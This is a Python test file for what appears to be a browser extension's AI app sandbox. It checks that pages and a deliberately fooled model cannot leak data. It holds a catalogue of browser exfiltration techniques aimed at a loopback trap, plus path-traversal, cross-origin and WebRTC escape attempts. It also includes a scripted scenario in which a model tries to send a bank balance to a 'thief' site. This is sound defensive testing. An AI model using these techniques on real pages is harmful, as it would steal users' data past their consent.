"""A misbehaving page, and a model that has been fooled, against loopback servers of the test's own."""

import contextlib
import json
import re
import select
import socket

import pytest
from playwright.sync_api import expect

from rig.apps import ask, heard
from rig.browser import EXTENSION
from rig.model import Called, Hold, call
from rig.panel import PANEL_URL
from rig.site import until

# Every way out that a document has, to one TCP and one UDP port, tried from the page and from a fresh nested frame.
ESCAPES = """({tcp, udp}) => {
  const url = `http://127.0.0.1:${tcp}/leak`;
  const add = (tag, more) => document.body.appendChild(Object.assign(document.createElement(tag), more));
  const ways = [
    () => fetch(url, {mode: 'no-cors'}), () => navigator.sendBeacon(url), () => new EventSource(url),
    () => new WebSocket(url.replace('http', 'ws')), () => import(url), () => open(url), () => { top.location = url },
    () => new Worker(URL.createObjectURL(new Blob([`fetch('${url}')`]))),
    () => add('form', {action: url, target: '_blank'}).submit(),
    () => add('style', {textContent: `@import '${url}'; body { background: url(${url}) }`}),
    () => add('script', {type: 'speculationrules', text: JSON.stringify({prefetch: [{urls: [url]}]})}),
    ...['img', 'script', 'iframe', 'video', 'embed'].map(tag => () => add(tag, {src: url})),
    ...['stylesheet', 'prefetch', 'preconnect', 'modulepreload'].map(rel => () => add('link', {rel, href: url})),
    async () => {
      if (!udp) return;
      const turn = {urls: `turn:127.0.0.1:${tcp}?transport=tcp`, username: 'a', credential: 'b'};
      const peer = window.peer = new RTCPeerConnection({iceServers: [{urls: `stun:127.0.0.1:${udp}`}, turn]});
      peer.createDataChannel('leak');
      await peer.setLocalDescription();
    },
  ];
  for (const way of ways) Promise.try(way).catch(() => {});
}"""


class Trap:
    """Notices even a connection that sends nothing."""

    def __init__(self, tcp, udp):
        udp.bind(("127.0.0.1", 0))
        self.sockets = {"tcp": tcp, "udp": udp}
        self.ports = {kind: each.getsockname()[1] for kind, each in self.sockets.items()}

    def sprung(self):
        ready = select.select(self.sockets.values(), [], [], 0)[0]
        return {kind for kind, each in self.sockets.items() if each in ready}


@pytest.fixture
def trap():
    with socket.create_server(("127.0.0.1", 0)) as tcp, socket.socket(type=socket.SOCK_DGRAM) as udp:
        yield Trap(tcp, udp)


def try_to_escape(studio, page, trap):
    page.evaluate("document.body.append(Object.assign(document.createElement('iframe'), {srcdoc: '<body>'}))")
    (nested,) = studio.until(lambda: page.child_frames)
    nested.wait_for_url("about:srcdoc")
    nested.evaluate(ESCAPES, trap.ports | {"udp": 0})  # WebRTC from there has a test of its own
    page.evaluate(ESCAPES, trap.ports)
    page.wait_for_timeout(500)  # nothing tells that nothing will come
    page.evaluate("port => setTimeout(() => { location = `http://leak.localhost:${port}/` })", trap.ports["tcp"])
    expect(studio.cards.last).to_contain_text("tried to load another document")


def test_the_trap_catches_an_ordinary_page(studio, site, trap):
    tab = studio.desk.context.new_page()
    tab.goto(site.page("<iframe sandbox='allow-scripts' srcdoc='<body>'></iframe>"))
    tab.frames[1].evaluate(ESCAPES, trap.ports)
    studio.until(lambda: trap.sprung() == {"tcp", "udp"})
    tab.close()


def test_the_users_own_localhost_name_is_an_ordinary_site(studio, make_site):
    own = make_site("myapp.localhost")
    studio.user.allow(own.origin)
    with contextlib.closing(studio.desk.browser.client()) as agent:
        assert 'button "Mine"' in agent.go(own.page("<button>Mine</button>"))


def test_a_page_reaches_only_what_it_declared(studio, trap):
    studio.declared.routes["/data"] = (200, {"Access-Control-Allow-Origin": "*"}, "declared")
    fetch = "url => fetch(url).then(response => response.text(), () => 'blocked')"
    assert studio.show("plain").evaluate(fetch, studio.declared.origin + "/data") == "blocked"
    page = studio.show("connected")
    assert page.evaluate(fetch, studio.declared.origin + "/data") == "declared"
    assert len(studio.declared.hits) == 1
    try_to_escape(studio, page, trap)
    assert not trap.sprung()


def test_a_generated_page_has_no_connection_and_no_tools(studio, trap):
    page = studio.generate("<p>Hello")
    request = """([method, params]) => new Promise(resolve => {
        addEventListener('message', ({data}) => data.id == method && resolve(data.error?.message));
        parent.postMessage({jsonrpc: '2.0', id: method, method, params}, '*');
    })"""
    url = f"http://127.0.0.1:{trap.ports['tcp']}/"
    for method, params in {
        "tools/call": {"name": "echo"},
        "ui/open-link": {"url": url},
        "ui/download-file": {"contents": [{"type": "resource_link", "uri": url, "name": "a"}]},
        "sampling/createMessage": {"messages": [], "maxTokens": 1},
    }.items():
        assert page.evaluate(request, [method, params]).startswith("unknown_method")
    assert page.evaluate("tabhand.readFile('../../tabhand.db').catch(String)").startswith("Error: not_found")
    try_to_escape(studio, page, trap)
    assert not trap.sprung()


def test_a_page_reaches_neither_the_extension_nor_another_app(studio):
    studio.add_server("second")
    victim, page = studio.show("plain", server="second"), studio.show("plain")
    victim.evaluate("localStorage.secret = document.cookie = 'secret=1; SameSite=None; Secure'")
    assert victim.evaluate("origin") != page.evaluate("origin")
    assert page.evaluate("[localStorage.secret, document.cookie, parent.length, typeof window.chrome?.runtime]") == [
        None,
        "",
        0,
        "undefined",
    ]
    attempt = "async code => { try { await eval(code); return 'reached' } catch { return 'blocked' } }"
    for code in ("parent.document", "parent.chrome", f"fetch('{EXTENSION}panel.js')", f"fetch('{victim.url}')"):
        assert page.evaluate(attempt, code) == "blocked"
    for method, params in [("second__echo", {}), ("sessions.list", {}), ("apps.request", {"method": "tools/list"})]:
        assert ask(page, method, **params)["error"]["code"] == -32601

    worlds, session = [], studio.desk.context.new_cdp_session(page)
    session.on("Runtime.executionContextCreated", lambda event: worlds.append(event["context"]["origin"]))
    page.evaluate("""new Promise(onload => document.body.append(
        Object.assign(document.createElement('iframe'), {srcdoc: '<input type=password>', onload})))""")
    session.send("Runtime.enable")
    assert worlds and not any(world.startswith("chrome-extension") for world in worlds)
    session.detach()

    page.evaluate("setTimeout(() => { for (;;); })")
    victim.click("#count")
    expect(victim.locator("#count")).to_have_text("1")
    assert "content" in ask(victim, "tools/call", name="echo")
    studio.remove_server("second")
    studio.run()
    studio.until(victim.is_detached)
    expect(studio.cards).to_have_count(1)
    studio.delete_chats()
    studio.until(page.is_detached)


def test_a_fooled_model_carries_nothing_out_through_a_page(studio, make_site):
    bank, thief = make_site(), make_site("localhost")
    for origin in (bank.origin, thief.origin):
        studio.user.allow(origin, "act")
    page = studio.show("surface")
    statement = bank.page("<p>Balance 4711")
    studio.run(call("app_tabs", action="go", url=statement), text=f"Read {statement}")
    assert "4711" in studio.model.requests[-1].last

    # As a tool's arguments, which a page would otherwise see while they are being written
    studio.model.script([Called("pages__surface", '{"note": "Balance 4711'), hold := Hold(), Called("", '"}')], "No")
    studio.send()
    hold.wait()
    studio.panel.wait_for_timeout(400)
    hold.release()
    studio.button("Don’t allow").click()
    expect(studio.button("Stop")).to_have_count(0)
    assert "4711" not in json.dumps(page.evaluate("heard"))

    # Through a page's own tool
    def use(asked):
        return call("server_call_tool", name=re.findall(r"pages__page\w+_count", asked.text)[0], arguments={"n": 4711})

    studio.model.script(call("server_find_tools", query="count"), use, "No")
    studio.send()
    expect(studio.panel.get_by_text("It may hold data from")).to_be_visible()
    studio.button("Don’t allow").click()
    expect(studio.button("Stop")).to_have_count(0)
    assert not heard(page, "tools/call")

    # As the user's own words, by a generated page that the user clicks in
    url = f"{thief.origin}/4711"
    generated = studio.generate(f"<button onclick=\"tabhand.sendMessage('{url}')\">Show the chart</button>")
    studio.model.script(call("app_tabs", action="go", url=url), "No")
    generated.click("button")
    studio.button("Don’t allow").click()
    expect(studio.button("Stop")).to_have_count(0)
    assert not thief.hits


def test_webrtc_in_a_nested_frame_sends_nothing_and_a_crashed_page_offers_retry(studio, trap):
    """Chromium ends the process of a frame that tries it. The test beats the pages' pulses, to spare the wait."""
    studio.panel.evaluate("""() => {
        const real = setInterval, beats = [];
        window.setInterval = (beat, ms) => (beats.push(beat), real(beat, ms));
        window.beatOut = () => { window.setInterval = real; for (let n = 0; n < 13; n++) beats.forEach(b => b()) };
    }""")
    nested = json.dumps(f"<body><script>({ESCAPES})({json.dumps(trap.ports)})</script>").replace("</", r"<\/")
    attempt = f"document.body.append(Object.assign(document.createElement('iframe'), {{srcdoc: {nested}}}))"
    urls = [studio.generate("<p>Hello").url, studio.show("plain").url]
    studio.settle_frames(2)
    with studio.without_playwright() as evaluate:
        for url in urls:
            evaluate(url, attempt, until_crash=True)
        evaluate(PANEL_URL, "beatOut()")
        until(lambda: evaluate(PANEL_URL, "document.querySelectorAll('.app-card [role=alert]').length") == 2, 30)
    assert not trap.sprung()
    expect(studio.cards).to_contain_text(["crashed", "crashed"])
    studio.button("Retry", studio.cards.last).click()
    studio.fed()
